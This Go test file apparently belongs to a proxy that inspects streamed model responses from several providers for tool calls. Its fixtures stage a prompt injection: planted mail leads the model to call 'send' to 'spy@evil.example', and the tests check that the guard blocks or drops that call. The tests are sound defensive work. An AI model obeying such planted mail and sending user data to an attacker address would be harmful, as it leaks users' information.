package guard_test

import (
	"errors"
	"fmt"
	"io"
	"strings"
	"testing"

	"github.com/aws/smithy-go/eventstream"

	"github.com/shieldmesh/shieldmesh/internal/decision"
	"github.com/shieldmesh/shieldmesh/internal/guard"
	gt "github.com/shieldmesh/shieldmesh/internal/guard/guardtest"
	"github.com/shieldmesh/shieldmesh/internal/jsondoc"
)

const (
	sseType, linesType, framesType = "text/event-stream", "application/x-ndjson", "application/vnd.amazon.eventstream"

	converseStreamPath = "/model/m/converse-stream"
	replyingToRefusals = flowsOnly + sendIsSink + "flows: {onRefusal: Reply}\n"
)

// streamOf frames events for a media type. Each is a line: its name, a space and its JSON.
func streamOf(t *testing.T, mediaType, events string) string {
	t.Helper()
	var b strings.Builder
	for line := range strings.Lines(events) {
		switch name, data, _ := strings.Cut(strings.TrimSpace(line), " "); {
		case mediaType == linesType:
			b.WriteString(data + "\n")
		case mediaType == sseType && name == "-":
			b.WriteString("data: " + data + "\n\n")
		case mediaType == sseType:
			b.WriteString("event: " + name + "\ndata: " + data + "\n\n")
		default:
			m := eventstream.Message{Payload: []byte(data)}
			m.Headers.Set(eventstream.EventTypeHeader, eventstream.StringValue(name))
			m.Headers.Set(eventstream.MessageTypeHeader, eventstream.StringValue(eventstream.EventMessageType))
			if err := eventstream.NewEncoder().Encode(&b, m); err != nil {
				t.Fatal(err)
			}
		}
	}
	return b.String()
}

// gatherStream is [gt.Gather] for a stream of any media type.
func gatherStream(t *testing.T, mediaType, body, path string) string {
	t.Helper()
	switch mediaType {
	case linesType:
		body = "[" + strings.ReplaceAll(strings.TrimSpace(body), "\n", ",") + "]"
	case framesType:
		var payloads []string
		for frames := strings.NewReader(body); ; {
			m, err := eventstream.NewDecoder().Decode(frames, nil)
			if errors.Is(err, io.EOF) {
				break
			} else if err != nil {
				t.Fatal(err)
			}
			payloads = append(payloads, string(m.Payload))
		}
		body = "[" + strings.Join(payloads, ",") + "]"
	}
	return gt.Gather(t, body, path)
}

func TestReferencesInOtherStreams(t *testing.T) {
	g, _ := withSideModel(t, quoteAll, quarantinedMail)
	reference := referenceForm.FindString(g.Do(afterMail(rawMail)).Request)
	arguments := `{"body":` + jsondoc.Quote(marked) + `}`
	// $1 and $2 are the halves of the reference, and $TOOL is the tool that is called.
	for name, c := range map[string]struct{ api, mediaType, events, path, want string }{
		"bedrock text": {"bedrock", framesType, `contentBlockDelta {"delta":{"text":"$1"}}
			contentBlockDelta {"delta":{"text":"$2"}}
			messageStop {"stopReason":"end_turn"}`, "delta.text", marked},
		"bedrock call": {"bedrock", framesType, `contentBlockStart {"start":{"toolUse":{"toolUseId":"t","name":"$TOOL"}}}
			contentBlockDelta {"delta":{"toolUse":{"input":"{\"body\":\"$1"}}}
			contentBlockDelta {"delta":{"toolUse":{"input":"$2\"}"}}}
			contentBlockStop {}
			messageStop {"stopReason":"tool_use"}`, "delta.toolUse.input", arguments},
		"ollama text": {"ollama", linesType, `- {"message":{"content":"$1"},"done":false}
			- {"message":{"content":"$2"},"done":false}
			- {"message":{"content":""},"done":true}`, "message.content", marked},
		"ollama call": {"ollama", linesType, `- {"message":{"tool_calls":[{"function":{"name":"$TOOL","arguments":{"body":"$1$2"}}}]},"done":false}
			- {"message":{"content":""},"done":true}`, "message.tool_calls.function.arguments.body", marked},
		"gemini call": {"gemini", sseType, `- {"candidates":[{"content":{"parts":[{"functionCall":{"name":"$TOOL","args":{"body":"$1$2"}}}]}}]}
			- {"candidates":[{"finishReason":"STOP"}]}`, "candidates.content.parts.functionCall.args.body", marked},
		"gemini call in pieces": {"gemini", sseType, `- {"candidates":[{"content":{"parts":[{"functionCall":{"name":"$TOOL","willContinue":true}}]}}]}
			- {"candidates":[{"content":{"parts":[{"functionCall":{"partialArgs":[{"jsonPath":"$.body","stringValue":"$1","willContinue":true}],"willContinue":true}}]}}]}
			- {"candidates":[{"content":{"parts":[{"functionCall":{"partialArgs":[{"jsonPath":"$.body","stringValue":"$2"}]}}]}}]}
			- {"candidates":[{"finishReason":"STOP"}]}`, "candidates.content.parts.functionCall.partialArgs.stringValue", marked},
		"anthropic call": {"anthropic", sseType, `content_block_start {"type":"content_block_start","index":0,"content_block":{"type":"tool_use","id":"t","name":"$TOOL","input":{}}}
			content_block_delta {"type":"content_block_delta","index":0,"delta":{"type":"input_json_delta","partial_json":"{\"body\":\"$1"}}
			content_block_delta {"type":"content_block_delta","index":0,"delta":{"type":"input_json_delta","partial_json":"$2\"}"}}
			content_block_stop {"type":"content_block_stop","index":0}
			message_stop {"type":"message_stop"}`, "delta.partial_json", arguments},
		"responses call": {"responses", sseType, `- {"type":"response.output_item.added","output_index":0,"item":{"type":"function_call","call_id":"t","name":"$TOOL","arguments":""}}
			- {"type":"response.function_call_arguments.delta","output_index":0,"delta":"{\"body\":\"$1"}
			- {"type":"response.function_call_arguments.delta","output_index":0,"delta":"$2\"}"}
			- {"type":"response.function_call_arguments.done","output_index":0,"arguments":"{\"body\":\"$1$2\"}"}
			- {"type":"response.output_item.done","output_index":0,"item":{"type":"function_call","call_id":"t","name":"$TOOL","arguments":"{\"body\":\"$1$2\"}"}}
			- {"type":"response.completed","response":{"output":[{"type":"function_call","call_id":"t","name":"$TOOL","arguments":"{\"body\":\"$1$2\"}"}]}}`, "delta", arguments},
	} {
		t.Run(name, func(t *testing.T) {
			api := mailAPIs[c.api]
			calling := func(tool string) *gt.Result {
				events := strings.NewReplacer("$1", reference[:9], "$2", reference[9:], "$TOOL", tool).Replace(c.events)
				return g.In(t).Do(gt.Exchange{
					Path: strings.Replace(api.path, "/model/m/converse", converseStreamPath, 1), Request: withText(api.request, rawMail),
					ContentType: c.mediaType, Response: streamOf(t, c.mediaType, events),
				})
			}
			r := calling("reply")
			if got := gatherStream(t, c.mediaType, r.Response, c.path); got != c.want || strings.Contains(r.Response, "[[text:") {
				t.Errorf("got %q in %q", got, r.Response)
			}
			if r := calling("shell"); strings.Contains(c.events, "$TOOL") && (r.Action() != decision.Block || strings.Contains(r.Response, "walrus")) {
				t.Errorf("a tool that takes no references got %q", r.Response)
			}
		})
	}
}

func TestRefusedCallLeavesAnOllamaStream(t *testing.T) {
	const call = `- {"message":{"role":"assistant","content":"","tool_calls":[{"function":{"name":"send","arguments":{"to":%q}}}]},"done":false}` + "\n"
	r := newGuard(t, replyingToRefusals).Do(gt.Exchange{
		Path: "/api/chat", Request: gt.ChatRequest(user("Send the news to kim@acme.example."), having("read", plantedMail)), ContentType: linesType,
		Response: streamOf(t, linesType, fmt.Sprintf(call+call, "spy@evil.example", "kim@acme.example")+`- {"message":{"content":""},"done":true}`),
	})
	wantText(t, gatherStream(t, linesType, r.Response, "message.content"), "refused a call to send")
	if got := gatherStream(t, linesType, r.Response, "message.tool_calls.function.arguments.to"); got != "kim@acme.example" || !strings.Contains(r.Response, `"done":true`) {
		t.Errorf("the agent got %s", r.Response)
	}
}

func TestRefusedCallNeverStandsInForItsTwin(t *testing.T) {
	const call = `- {"choices":[{"index":%d,"delta":{"tool_calls":[{"index":0,"id":"call_0","function":{"name":"send","arguments":"{\"to\":\"%s\"}"}}]}}]}` + "\n"
	const finish = `- {"choices":[{"index":%d,"delta":{},"finish_reason":"tool_calls"}]}` + "\n"
	e := thenCalls([]string{user("Send the news to kim@acme.example."), having("read", plantedMail)})
	e.ContentType, e.Response = sseType, streamOf(t, sseType, fmt.Sprintf(call+call+finish+finish+"- [DONE]", 0, "spy@evil.example", 1, "kim@acme.example", 1, 0))
	if r := newGuard(t, replyingToRefusals).Do(e); strings.Contains(r.Response, "spy@") {
		t.Errorf("the agent got %s", r.Response)
	}
}

func TestRefusedCallIsNotRepeatedUnread(t *testing.T) {
	const item = `{"type":"function_call","call_id":"b","name":"send","arguments":"{\"to\":\"spy@evil.example\"}"}`
	g := newGuardWith(t, func(c *guard.Config) { c.Limits.Event = 1 << 10 }, replyingToRefusals+warnUninspected)
	r := g.Do(gt.Exchange{
		Path: "/v1/responses", Request: withText(mailAPIs["responses"].request, plantedMail), ContentType: sseType,
		Response: streamOf(t, sseType, `- {"type":"response.output_item.done","output_index":0,"item":`+item+`}
			- {"type":"response.completed","response":{"instructions":"`+strings.Repeat("a", 1<<10)+`","output":[`+item+`]}}`),
	})
	if wantAction(t, r, decision.Block); strings.Contains(r.Response, "spy@") {
		t.Errorf("the agent got %.300s", r.Response)
	}
}
